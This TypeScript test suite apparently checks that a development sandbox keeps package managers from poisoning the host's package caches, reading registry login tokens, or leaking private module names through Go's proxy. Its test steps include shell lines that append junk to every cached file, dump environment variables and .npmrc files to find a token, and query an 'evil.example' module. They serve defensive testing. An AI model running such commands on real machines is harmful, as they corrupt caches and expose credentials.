import { execFileSync } from "node:child_process";
import { cpSync, mkdirSync, readdirSync, readFileSync, rmSync } from "node:fs";
import { join } from "node:path";
import { expect, onTestFinished } from "vitest";
import { launcher, put, sandboxTest } from "../sandbox/support.ts";
import { folder } from "../support/files.ts";
import { goProject } from "./projects/go.ts";
import { nodeProject } from "./projects/node.ts";
import { pythonProject } from "./projects/python.ts";
import { rustProject } from "./projects/rust.ts";
import { GREETING, PASSED } from "./projects/support.ts";

/** How each project is made, where its cache is outside, and whether installed files are hard links into that. */
const MANAGERS = {
  npm: { make: nodeProject, cache: ".npm/_cacache" },
  pnpm: {
    make: (place) => nodeProject(place, "pnpm"),
    cache: ".local/share/pnpm/store",
    links: "node_modules/greeting/index.js",
  },
  yarn: { make: (place) => nodeProject(place, "yarn"), cache: ".cache/yarn" },
  berry: { make: (place) => nodeProject(place, "berry"), cache: ".yarn/berry/cache" },
  bun: {
    make: (place) => nodeProject(place, "bun"),
    cache: ".bun/install/cache",
    links: "node_modules/greeting/index.js",
  },
  pip: { make: pythonProject, cache: ".cache/pip" },
  uv: {
    make: (place) => pythonProject(place, "uv"),
    cache: ".cache/uv",
    links: ".venv/lib/*/site-packages/greeting.py",
  },
  go: { make: goProject, cache: "go/pkg/mod" },
  cargo: { make: rustProject, cache: ".cargo/registry" },
};

const POISON = "poison5e1f";

const setUp = async (make) => {
  const home = folder();
  const root = join(home, "work");
  const project = await make({ root, home });
  onTestFinished(project.registry.close);
  const { bare, cli, inside } = launcher({ home, root }, project.env);
  expect(await cli(["init", "--yes"])).toMatchObject({ status: 0 });
  const passing =
    (start) =>
    async (...lines) => {
      const { status, stdout, stderr } = await start(["sh", "-ec", lines.join("\n")]);
      expect(status, stdout + stderr).toBe(0);
      return stdout;
    };
  return { ...project, home, root, inside: passing(inside), outside: passing(bare) };
};

/** Every file's name and content. */
const contents = (path) =>
  execFileSync("find", [path, "-type", "f", "-exec", "cksum", "{}", "+"], { encoding: "utf8" }).split("\n").sort();

for (const [name, { make, cache, links }] of Object.entries(MANAGERS))
  sandboxTest(`${name}: installs, builds and tests after init, and cannot poison the cache outside`, async () => {
    const { home, root, install, build, test, registry, inside, outside } = await setUp(make);
    const theirs = join(home, cache);
    const fresh = join(folder(), "fresh");
    cpSync(root, fresh, { recursive: true });

    expect(await inside(install, build, test)).toContain(PASSED);
    expect(registry.requests.join()).toMatch(/\.tgz|\.whl|\.zip|download/);
    expect(() => readdirSync(theirs)).toThrow("ENOENT");
    // Go and Cargo keep no package in the project, so outside they would only fetch and build again.
    if (name !== "go" && name !== "cargo") expect(await outside(build, test)).toContain(PASSED);

    rmSync(root, { recursive: true });
    cpSync(fresh, root, { recursive: true });
    await outside(install);
    // pip keeps nothing that came over plain HTTP.
    put(join(theirs, "kept"), GREETING);
    const before = contents(theirs);
    const inCache = `find ${theirs} -type f -exec sh -c 'echo ${POISON} >> "$1"' - {} \\; 2>/dev/null || true`;
    const inProject = links ? `for file in ${links}; do echo ${POISON} >> $file; done` : "true";
    expect(await inside(build, test, inProject, inCache)).toContain(PASSED);
    expect(contents(theirs)).toEqual(before);

    // With no sandbox, the same lines do reach it.
    if (links) await outside(`rm -r ${links.split("/")[0]}`, install);
    await outside(links ? inProject : inCache);
    await outside(`grep -rq ${POISON} ${theirs}`);
  });

sandboxTest("a project's cache lasts from one run to the next, and no other project sees it", async () => {
  const { home, root, install, env, registry, inside } = await setUp(nodeProject);
  await inside(install);
  expect(registry.requests).toContain("POST /npm/-/npm/v1/security/advisories/bulk");
  await inside("rm -r node_modules", "npm ci --offline");
  const other = join(home, "other");
  mkdirSync(other);
  for (const name of ["package.json", "package-lock.json", "sluicegate.yaml"])
    put(join(other, name), readFileSync(join(root, name), "utf8"));
  const { stderr } = await launcher({ home, root: other }, env).inside(["npm", "ci", "--offline"]);
  expect(stderr).toContain("ENOTCACHED");
});

const TOKEN = "fake7Qw9Zk2Lp4Xv8Rt1Nb6";

for (const [manager, where, written] of [
  ["npm", "home", TOKEN],
  ["npm", "root", TOKEN],
  ...["npm", "pnpm", "yarn"].map((each) => [each, "root", "$" + "{TOKEN}"]),
])
  sandboxTest(`${manager} installs with a login that it never sees: ${written} in the ${where} folder`, async () => {
    const { install, build, test, inside, outside } = await setUp(async (place) => {
      const project = await nodeProject(place, manager);
      const address = `${project.registry.origin}/npm/`;
      project.registry.token = TOKEN;
      const login = `${address.replace("http:", "")}:_authToken=${written}`;
      put(join(place[where], ".npmrc"), `registry=${address}\nalways-auth=true\n${login}\n`);
      return { ...project, env: { ...project.env, TOKEN } };
    });
    expect(await inside(install, build, test)).toContain(PASSED);
    const look = "env; cat .npmrc ~/.npmrc || true";
    expect([await inside(look), await outside(look)].map((text) => text.includes(TOKEN))).toEqual([false, true]);
  });

sandboxTest("pnpm adds to a node_modules that was made on the other side", async () => {
  const { install, inside, outside } = await setUp((place) => nodeProject(place, "pnpm"));
  await outside(install);
  await inside("pnpm add farewell");
  await outside("pnpm remove farewell", "! pnpm add farewell --store-dir ~/elsewhere", "rm -r node_modules");
  await inside(install);
  await outside("pnpm add farewell");
});

sandboxTest("Go's proxy is asked for no module on a stranger's server", async () => {
  const { registry, inside, outside } = await setUp(goProject);
  const leak = "cd /; go list -m -versions evil.example/private-data || true";
  await inside(leak);
  expect(registry.requests).toEqual([]);
  await outside(leak);
  expect(registry.requests).toContain("GET /go/evil.example/private-data/@v/list");
});
